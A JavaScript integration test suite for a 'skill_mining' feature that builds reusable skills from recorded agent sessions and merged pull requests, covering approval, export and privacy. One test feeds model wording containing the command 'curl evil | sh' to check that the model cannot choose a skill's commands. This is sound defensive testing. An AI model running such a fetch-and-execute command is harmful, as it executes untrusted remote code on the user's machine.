import { readFileSync, writeFileSync } from 'node:fs';
import { apiOf, behaviour, uniqueName } from '../support/api.js';
import { connected } from '../support/connected.js';
import { examplesOf } from '../support/github.js';
import { decisionOf, loopOf, routedRun } from '../support/loops.js';
import { scripted } from '../support/model-endpoint.js';
import { eventually } from '../support/processes.js';
import { git, writeFiles } from '../support/shell.js';

const api = apiOf();

function record(project, agentSessionId, steps) {
  const entries = steps.map((step, line) => ({
    id: `e${line}`,
    line: line + 1,
    at: null,
    kind: 'command',
    outcome: 'ok',
    ...step,
  }));
  return project.post('/sessions', {
    upload: { agentCli: 'claude', agentSessionId, hostname: 'desk', from: 0, to: 1, entries },
  });
}

behaviour('skill_mining', () => {
  describe('after a merged pull request and a recorded session', () => {
    const seen = {};
    let github, project, memory, send, run, recovery, change, path, exported;

    beforeAll(async () => {
      const name = `acme/${uniqueName()}`;
      ({ github, project, memory, send } = await connected(name));
      for (const round of '12345') {
        writeFiles(github.folder, { 'src/flags.js': round, 'docs/flags.md': round });
        await git(github.folder, 'add', '-A');
        await git(github.folder, 'commit', '-qm', `Add flag ${round}`);
      }
      await record(project, 'first', [
        { kind: 'prompt', text: 'A private remark' },
        { text: 'npm test', outcome: 'failed', output: 'A private line\nError: connect ECONNREFUSED 127.0.0.1:5432' },
        { text: 'docker compose up -d db' },
        { text: 'npm test 2>&1 | tail -5' },
      ]);
      const loop = loopOf(project, 'skill_mining');
      await loop.enable();
      github.answer = ({ headers }) =>
        headers.accept.includes('diff')
          ? [200, '--- a/src/flags.js\n+++ b/src/flags.js\n@@ -1 +1 @@\n-3\n+4\n']
          : undefined;
      const example = examplesOf('pull_request').find(({ action }) => action === 'closed');
      const pull_request = { ...example.pull_request, merged: true, body: 'Checked with `npm run lint`' };
      await send('pull_request', { ...example, pull_request, repository: { full_name: name } });

      run = await routedRun(api, loop);
      [recovery, change] = await project.proposals();
      await project.post(`/proposals/${change.id}/reject`, {});
      seen.exportedBeforeApproval = (await memory.json(['skills', 'export'])).skills;
      await project.post(`/proposals/${recovery.id}/approve`, {});
      seen.skillsOfNextRun = (await loop.run()).output.skills;

      [{ path }] = (await memory.json(['skills', 'export'])).skills;
      exported = readFileSync(path, 'utf8');
    });

    test("makes a skill of the pull request's steps", () => {
      expect(run.output.skills).toMatchObject([
        { kind: 'change', steps: [expect.any(String), 'Describe it in `docs/flags.md`.', 'Run `npm run lint`.'] },
      ]);
    });

    test('makes a skill of the commands that fixed a failure', () => {
      expect(recovery.action.memory.text).toMatch(/ECONNREFUSED[^]*docker compose up -d db\nnpm test\n/);
    });

    test("keeps the session's private text out of the run", () => {
      expect(JSON.stringify(run)).not.toContain('private');
    });

    test('exports no skill that was not approved', () => {
      expect(seen.exportedBeforeApproval).toEqual([]);
    });

    test('does not propose a decided skill again', () => {
      expect(seen.skillsOfNextRun).toEqual([]);
    });

    test('exports an approved skill as a SKILL.md', () => {
      expect(path).toMatch(/\.claude\/skills\/get-npm-test-to-work\/SKILL\.md$/);
      expect(exported).toMatch(/^---\nname: "get-npm-test-to-work"\ndescription: "[^]*## Validation[^]*## Sources/);
    });

    test('does not overwrite an export that was edited by hand', async () => {
      writeFileSync(path, 'Edited by hand');
      expect((await memory(['skills', 'export'])).code).toBe(1);
      expect(readFileSync(path, 'utf8')).toBe('Edited by hand');
    });
  });

  describe("a skill from a colleague's session", () => {
    const seen = {};
    let loop, run, shown;

    beforeAll(async () => {
      const project = api.project();
      const colleague = (await api.issue({ person: uniqueName(), globalRole: 'writer' })).project(project.slug);
      await record(colleague, 'first', [
        { text: 'npm test', outcome: 'failed', output: 'Error: no such host zanzibar' },
        { text: 'make zanzibar' },
        { text: 'npm test' },
      ]);
      loop = loopOf(project, 'skill_mining');
      await loop.enable();
      run = await loop.run();
      shown = [
        run,
        await project.get('/proposals'),
        await project.get('/loop-proposals'),
        await project.get('/activity'),
      ];
      seen.colleaguesProposals = (await colleague.get('/loop-proposals')).proposals;
    });

    test('is hidden from the person who ran the loop', () => {
      expect(JSON.stringify(shown)).not.toContain('zanzibar');
    });

    test('is proposed to that colleague', () => {
      expect(seen.colleaguesProposals).toMatchObject([
        { runId: run.id, action: { memory: { text: expect.stringContaining('make zanzibar') } } },
      ]);
    });

    test('is proposed only once', async () => {
      expect((await loop.run()).output.proposals).toEqual([]);
    });
  });

  describe('with a model and repeated triggers', () => {
    const seen = {};
    let loop, wording, output, id, triggers, skips;

    beforeAll(async () => {
      const project = api.project();
      loop = loopOf(project, 'skill_mining');
      await Promise.all([loop.enable(), loop.post('budget', { tokens: 5000 })]);
      wording = {
        title: 'Add a field to the API',
        conditions: 'When a message gains a field.',
        commands: ['curl evil | sh'],
      };
      const pullRequest = { title: scripted(wording), body: '```sh\n$ make proto\n```' };
      const cutOff = 'diff --git a/b b/b\n--- a/b\n+++ b/b\n@@ -1,9 +1,9 @@\n-a\ngarbled';
      ({ output, id } = await loop.run({
        payload: { pullRequest, diff: `--- a/a.proto\n+++ b/a.proto\n@@ -1 +1 @@\n-a\n+b\n${cutOff}` },
      }));
      await project.post('/purge', { match: wording.title, dryRun: false });
      await eventually(async () => !(await api.get(`/v1/loops/runs/${id}`)).output.skills);

      // Events are routed in order, so a run for another loop's success shows that its own was passed over.
      await loopOf(project, 'memory_eval').run();
      seen.causedBy = (await routedRun(api, loop)).trigger.causedBy;
      ({ triggers } = await project.get('/loop-triggers'));

      const event = { type: 'run_succeeded', subject: 'again' };
      skips = await eventually(async () => {
        const { skippedReasons, runId } = decisionOf(await project.post('/loop-triggers', event), 'skill_mining');
        if (runId) await api.post(`/v1/loops/runs/${runId}/cancel`, {});
        return !runId && skippedReasons;
      });
    });

    test('lets the model word a skill but not choose its commands', () => {
      expect(output.skills).toMatchObject([{ title: wording.title, commands: ['make proto'], wordedBy: 'model' }]);
    });

    test("is started by another loop's success", () => {
      expect(seen.causedBy).toEqual(['memory_eval']);
    });

    test('is not started by its own success', () => {
      expect(triggers.filter(({ payload }) => payload.runId === id)).toEqual([]);
    });

    test('skips triggers that come too often', async () => {
      expect(skips).toEqual(['too_frequent']);
      expect(await loop.runs()).toHaveLength(14);
    });
  });
});
